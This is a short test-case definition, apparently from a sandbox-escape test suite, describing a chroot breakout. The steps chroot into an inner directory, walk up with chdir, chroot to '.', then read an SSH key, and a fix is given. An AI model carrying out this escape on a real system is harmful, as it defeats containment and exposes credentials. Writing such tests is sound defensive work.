id: fs-read/chroot-break
kind: hostile
purpose: Steps out of a chroot by entering a second one and walking up.
severity: critical
references: [T1611, CWE-243]
needs: { root: true }
success: { leaked: ssh-key }
fix: Use pivot_root in a mount namespace, not chroot, and drop CAP_SYS_CHROOT.
steps:
  - mkdir: "{{workspace}}/inner"
  - syscall: { name: chroot, args: ["{{workspace}}/inner"] }
  - syscall: { name: chdir, args: [../../../../../../..] }
  - syscall: { name: chroot, args: [.] }
  - read: "{{ssh-key}}"
